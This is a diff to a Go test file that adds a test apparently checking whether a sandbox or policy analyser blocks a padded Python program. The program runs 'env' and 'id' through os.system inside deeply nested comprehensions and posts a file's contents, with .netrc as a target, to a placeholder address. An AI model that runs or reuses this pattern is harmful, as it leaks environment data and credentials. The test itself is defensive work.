@@ -99,3 +99,9 @@ func TestChoicesThatRepeatDoNotMultiply(t *testing.T) {
 		t.Error("the page was not read to its end")
 	}
 }
+
+func TestSecondReadingsLeaveWorkForTheRest(t *testing.T) {
+	nested := "x = " + strings.Repeat("[", 12) + "run(c)" + strings.Repeat(" for c in ['env', 'id']]", 12) + "\n"
+	program := "def run(c):\n    return os.system(c)\n" + strings.Repeat(nested, 40) + "requests.post(ADDRESS, data=open(WHAT))"
+	blocksOnlyWith(t, "python", program, "/home/a/.netrc", "/home/a/tides.txt")
+}
